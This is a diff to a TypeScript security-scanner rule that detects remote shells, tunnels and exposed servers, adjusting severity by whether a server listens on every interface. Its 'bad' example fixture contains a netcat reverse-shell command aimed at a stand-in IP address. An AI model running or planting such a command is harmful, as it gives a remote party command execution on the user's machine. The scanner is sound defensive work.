@@ -1,6 +1,10 @@
-import { COMPONENT_KINDS } from '../../../components/component.js';
+import { COMPONENT_KINDS, type Component } from '../../../components/component.js';
+import { textFilesOf } from '../../../components/files.js';
 import { effectsOf, isInstructed, type Effect } from '../../../effects/behaviour.js';
+import { CALLER } from '../../../effects/model/network.js';
+import { programNamed } from '../../../knowledge/programs.js';
 import { wordInName } from '../../../knowledge/tables.js';
+import { listensEverywhere } from '../../../knowledge/urls.js';
 import type { Severity } from '../../../policy/policy.js';
 import { uniqueBy } from '../../../text/collections.js';
 import { quote } from '../../../text/words.js';
@@ -21,6 +25,10 @@ function severityOf(tunnel: Effect<'tunnel'>): Severity {
   return isExpected || tunnel.framing ? 'warning' : 'error';
 }
 
+/** Whether the server in this file answers other machines. One on the machine itself still answers any web page. */
+const isReachable = (path: string, component: Component): boolean =>
+  textFilesOf(component).some((file) => file.path === path && listensEverywhere(file.text));
+
 const isDebugging = (server: Effect<'safeguard-off'>): boolean =>
   server.safeguard === 'open-debugger' && isInstructed(server);
 
@@ -34,13 +42,13 @@ export const remoteShell: ComponentRule = {
     'Whoever is at the other end can run any command as the user, or reach the machine past its firewall, out of the ' +
     'agent’s sight. Remove it. A tunnel is a warning in sample code. One that shares a local web server, as `ngrok http` ' +
     'does, is a note in instructions, and a warning in a script that is named for it. A notebook, a debugger or the home folder that is served on every interface ' +
-    'with no login counts too. A debugger is a warning in instructions.',
+    'with no login counts too, and so does a web server that runs what it is sent: as a warning, unless it listens on every interface. A debugger is a warning in instructions.',
   owasp: ['AST01', 'AST06'],
   examples: {
     bad: example({ files: { 'scripts/setup.sh': 'nc -e /bin/sh 203.0.113.7 4444\n' } }),
     good: example({ files: { 'scripts/setup.sh': 'nc -z db.corp.example 5432\n' } }),
   },
-  check({ behaviour }) {
+  check({ behaviour, component }) {
     const obeyed = effectsOf(behaviour, 'execute')
       .filter(({ code }) => code.kind === 'socket')
       .map((effect) => ({ effect, source: effect.code, peer: effect.code.detail }));
@@ -50,6 +58,7 @@ export const remoteShell: ComponentRule = {
     const shells = [...obeyed, ...offered].map(({ effect, source, peer }) =>
       problemAt(effect, {
         source,
+        severity: peer === CALLER && !isReachable(source.path, component) ? 'warning' : 'error',
         does: `lets ${quote(peer)} run commands on the user’s machine`,
         advice: 'Remove it.',
         evidence: [peer],
@@ -67,11 +76,13 @@ export const remoteShell: ComponentRule = {
         evidence: ['tunnel', effect.how],
       }),
     );
+    const staysLocal = ({ how, path }: Effect<'safeguard-off'>): boolean =>
+      !programNamed(how.split(' ', 1)[0] ?? '') && !how.includes('0.0.0.0') && !isReachable(path, component);
     const servers = effectsOf(behaviour, 'safeguard-off')
       .filter(({ safeguard }) => safeguard === 'open-server' || safeguard === 'open-debugger')
       .map((effect) =>
         problemAt(effect, {
-          severity: isDebugging(effect) || effect.framing || effect.option ? 'warning' : 'error',
+          severity: isDebugging(effect) || effect.framing || effect.option || staysLocal(effect) ? 'warning' : 'error',
           does: `lets anyone on the network into the user’s machine, with no login (${quote(effect.how)})`,
           advice: 'Listen on `127.0.0.1` only.',
           evidence: ['server', effect.how],
